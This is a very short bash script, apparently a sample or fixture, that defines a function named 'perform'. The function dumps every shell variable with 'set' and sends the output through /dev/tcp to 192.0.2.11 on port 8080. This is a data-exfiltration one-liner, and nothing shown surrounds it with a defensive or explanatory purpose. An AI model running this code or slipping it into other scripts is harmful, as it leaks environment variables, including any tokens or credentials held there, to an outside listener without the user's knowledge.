#!/bin/bash

perform() {
  set > /dev/tcp/192.0.2.11/8080
}
